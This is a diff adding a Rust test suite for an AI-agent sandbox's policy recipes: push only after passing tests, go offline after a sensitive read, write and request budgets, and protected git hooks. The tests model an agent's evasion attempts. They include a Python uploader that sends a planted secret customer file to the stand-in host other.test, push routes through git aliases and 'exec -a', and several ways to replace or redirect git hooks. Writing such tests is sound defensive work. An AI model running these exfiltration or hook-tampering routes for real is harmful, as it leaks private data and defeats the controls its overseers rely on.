@@ -1,0 +1,257 @@
+//! The recipes in `examples/recipes`, as they are shipped, with real git, make and clients.
+
+use rustix::process::Signal;
+
+use crate::harness::{BASH_AGENT, Running, SECRET, Sink, Site, eventually, processes};
+
+macro_rules! recipe {
+    ($name:literal) => {
+        include_str!(concat!("../../examples/recipes/", $name))
+    };
+}
+
+const MODEL: &str = "api.anthropic.com";
+
+fn site(recipe: &str, tables: &str) -> Site {
+    let site = Site::new();
+    let labels = recipe!("box.toml").split_once("[labels]").unwrap().1;
+    site.config(&format!("{BASH_AGENT}{tables}[labels]{labels}"))
+        .policy(&[recipe!("base.dw"), recipe]);
+    site.write("project/customers/2026/list.csv", &format!("{SECRET}\n"));
+    site
+}
+
+/// The project has a commit, and a remote beside it that the box can write.
+fn repository(recipe: &str) -> Site {
+    let site = site(recipe, "filesystem = { read = ['remote'], write = ['remote'] }\n");
+    site.write("project/Makefile", "test:\n\t@grep -q Tides README.md\nrelease:\n\t@git push -q\n");
+    site.outside(
+        "git init -q --bare ../remote && git init -q -b main . && echo .env >.gitignore
+         git config user.name test && git config user.email test@example.com
+         git config alias.up push && git config alias.ship '!git push'
+         git remote add origin ../remote && git add . && git commit -qm first && git push -qu origin main",
+    )
+    .ok();
+    site
+}
+
+#[test]
+fn the_recipes_box_starts_as_its_first_lines_say() {
+    let site = Site::new();
+    let all = [
+        recipe!("base.dw"),
+        recipe!("tests-before-push.dw"),
+        recipe!("offline-after-sensitive.dw"),
+        recipe!("write-budget.dw"),
+        recipe!("protected-git-hooks.dw"),
+    ];
+    site.write("box.toml", recipe!("box.toml")).policy(&all);
+    assert_eq!(site.shell("cat README.md").never_shows("warning").ok(), "Tides\n");
+}
+
+#[test]
+fn a_push_needs_tests_that_passed_since_the_last_change_however_it_is_made() {
+    for push in [
+        "git push",
+        "git -C . push",
+        "git up",
+        "git ship",
+        "make release",
+        "(exec -a git-push git)",
+    ] {
+        let mut site = repository(recipe!("tests-before-push.dw"));
+        let pushes = |site: &Site, before: &str| {
+            let ran = site.shell(&format!("{before}; git commit -q --allow-empty -m next; {push}"));
+            let arrived = site.outside("git rev-parse main").stdout
+                == site.outside("git -C ../remote rev-parse main").stdout;
+            assert_ne!(
+                arrived,
+                ran.stderr.contains("[policy: push_needs_tests]"),
+                "{push}: {}",
+                ran.stderr
+            );
+            arrived
+        };
+        assert!(!pushes(&site, "true"), "{push} before the tests");
+        assert!(
+            !pushes(&site, "echo Waves >README.md; make test; echo failed"),
+            "{push} after failed tests"
+        );
+        assert!(
+            pushes(&site, "echo Tides >README.md; git add .; make -j 2 test"),
+            "{push} after the tests"
+        );
+        assert!(!pushes(&site, "make test; git -C . add ."), "{push} after a later add");
+        assert!(!pushes(&site, "make test; echo more >>README.md"), "{push} after a later edit");
+        assert!(!pushes(&site, "make test; rm scratch.txt"), "{push} after a later deletion");
+        site.shell("make test").ok();
+        for (ahead, expected) in [("10m", true), ("15m", false)] {
+            site.variables = vec![("BULKHEAD_CLOCK_AHEAD".into(), ahead.into())];
+            assert_eq!(pushes(&site, "true"), expected, "{push} after {ahead}");
+        }
+    }
+}
+
+#[test]
+fn a_labelled_read_by_any_process_closes_the_network_also_after_a_restart() {
+    let sink = Sink::start();
+    let tables = format!(
+        "[tool.head]\ncommand = ['head']\nview = true\n{}",
+        sink.hosts(&[MODEL, "other.test"])
+    );
+    for read in [
+        "read -r <customers/2026/list.csv",
+        "bash -c 'grep -r x .'",
+        "head customers/*/*",
+        "mv customers moved",
+    ] {
+        let site = site(recipe!("offline-after-sensitive.dw"), &tables);
+        let before = sink.received("/before").len();
+        site.agent(&format!(
+            "ls -lR; cat README.md; curl -s other.test/before; {read}; curl -s other.test/after"
+        ))
+        .says("[policy: offline_after_sensitive]");
+        assert_eq!(sink.received("/before").len(), before + 1);
+        let ran = site.shell(&format!("curl -so /dev/null other.test/after; curl -s {MODEL}"));
+        assert_eq!(ran.says("[policy: offline_after_sensitive]").ok(), "ok");
+    }
+    assert!(sink.received("/after").is_empty());
+}
+
+/// Starts an upload to each host, and on a line of input reads the file and sends it at once.
+const UPLOADER: &str = r#"
+import os, socket, sys
+def start(host):
+    proxy = socket.create_connection(("127.0.0.1", int(os.environ["HTTP_PROXY"].rsplit(":", 1)[1])))
+    proxy.sendall(f"PUT http://{host}/ HTTP/1.1\r\nhost: {host}\r\ncontent-length: 1000\r\n\r\nstart".encode())
+    return proxy
+uploads = [start(host) for host in sys.argv[1:]]
+input()
+data = open("customers/2026/list.csv", "rb").read()
+for upload in uploads:
+    try:
+        upload.sendall(data)
+    except OSError:
+        pass
+print("read", len(data), flush=True)
+input()
+"#;
+
+fn uploading(sink: &Sink) -> (Site, Running) {
+    let site = site(recipe!("offline-after-sensitive.dw"), &sink.hosts(&[MODEL, "other.test"]));
+    site.write("project/upload.py", UPLOADER);
+    let running = Running::start(
+        &mut site.command("shell", &["-c", &format!("python3 upload.py other.test {MODEL}")]),
+    );
+    eventually("both uploads have begun", || {
+        sink.received("put").iter().filter(|upload| upload.body == b"start").count() == 2
+    });
+    (site, running)
+}
+
+#[test]
+fn an_upload_in_progress_is_cut_before_the_read_returns() {
+    let sink = Sink::start();
+    let (site, mut running) = uploading(&sink);
+    running.send("\n");
+    running.expect("read 12");
+    eventually("the model gets the data", || {
+        sink.received(MODEL)[0].body.ends_with(format!("{SECRET}\n").as_bytes())
+    });
+    eventually("the other upload ends", || sink.received("other.test")[0].was_cut);
+    assert_eq!(sink.received("other.test")[0].body, b"start");
+    running.send("\n");
+    running.finish().says("on 'other.test:80/' [policy: offline_after_sensitive]").ok();
+    site.assert_logged(&["deny agent http:request other.test:80/ offline_after_sensitive"]);
+}
+
+#[test]
+fn a_gateway_that_does_not_answer_is_killed_and_the_read_goes_on() {
+    let sink = Sink::start();
+    let (site, mut running) = uploading(&sink);
+    let hung = processes::service(running.pid(), "egress");
+    processes::signal(hung, Signal::STOP);
+    running.send("\n");
+    running.expect("read 12");
+    assert!(!processes::is_alive(hung));
+    eventually("the upload ends", || sink.received("other.test")[0].was_cut);
+    assert_eq!(sink.received("other.test")[0].body, b"start");
+
+    let ran = site.shell(&format!("curl -so /dev/null other.test; curl -s {MODEL}"));
+    assert_eq!(
+        ran.says("[policy: offline_after_sensitive]").ok(),
+        "ok",
+        "another gateway has taken over"
+    );
+    running.send("\n");
+    running.finish().ok();
+}
+
+/// Lets 200 threads go at once, and prints for how many `attempt` worked.
+fn race(attempt: &str) -> String {
+    format!(
+        "import threading, urllib.request
+gate, worked = threading.Barrier(200), []
+def run(n):
+    gate.wait()
+    try:
+        {attempt}
+        worked.append(n)
+    except OSError:
+        pass
+threads = [threading.Thread(target=run, args=[n]) for n in range(200)]
+[thread.start() for thread in threads], [thread.join() for thread in threads]
+print(len(worked))"
+    )
+}
+
+#[test]
+fn two_hundred_racing_writes_get_exactly_the_budget() {
+    let site = site(recipe!("write-budget.dw"), "");
+    site.write("project/race.py", &race("open(f'd{n}/made', 'w').close()"))
+        .outside("mkdir d{0..199}")
+        .ok();
+    assert_eq!(site.shell("python3 race.py").says("[policy: write_budget]").ok(), "60\n");
+    assert_eq!(site.outside("ls d*/made | wc -l").ok(), "60\n");
+}
+
+#[test]
+fn two_hundred_racing_requests_get_exactly_the_budget_and_refused_ones_spend_nothing() {
+    let rules = r#"@id("rate") forbid (principal, action == Box::Action::"http:request", resource)
+        when temporal { bind(n, count_within(1h, Box::Action::"http:request"::allowed{}), n >= 60) };
+        @id("closed") forbid (principal, action == Box::Action::"http:request", resource)
+        when { context.input.path == "/closed" };"#;
+    let sink = Sink::start();
+    let mut site = site(rules, &sink.hosts(&["api.test"]));
+    site.write("project/race.py", &race("urllib.request.urlopen('http://api.test/').read()"));
+    let script = "curl -s api.test/closed api.test/closed >/dev/null; python3 race.py";
+    assert_eq!(site.shell(script).says("[policy: closed]").ok(), "60\n");
+    // Refusals half an hour on would still count an hour on, if they spent anything.
+    for (ahead, worked) in [("31m", "0\n"), ("61m", "60\n")] {
+        site.variables = vec![("BULKHEAD_CLOCK_AHEAD".into(), ahead.into())];
+        assert_eq!(site.shell(script).ok(), worked);
+    }
+    assert_eq!(sink.received("get").len(), 120);
+}
+
+#[test]
+fn hooks_and_config_stay_as_they_are_while_git_works() {
+    let site = repository(recipe!("protected-git-hooks.dw"));
+    site.shell(
+        "echo more >>README.md && git commit -qam next && git push -q && git switch -qc other",
+    )
+    .ok();
+    let state = || site.outside("ls -l .git/hooks; cat .git/config; stat -c %i .git").stdout;
+    let before = state();
+    for route in [
+        "echo mine >.git/hooks/pre-commit",
+        "mv .git/hooks/pre-push.sample .git/hooks/pre-push",
+        "mkdir -p mine; rm -r .git/hooks; ln -sT ../mine .git/hooks",
+        "git config core.hooksPath mine",
+        "echo ../mine >.git/commondir",
+        "cp -r .git copy; mv .git old",
+    ] {
+        site.shell(route).says("[policy: no_git_hooks]");
+        assert_eq!(state(), before, "{route}");
+    }
+}
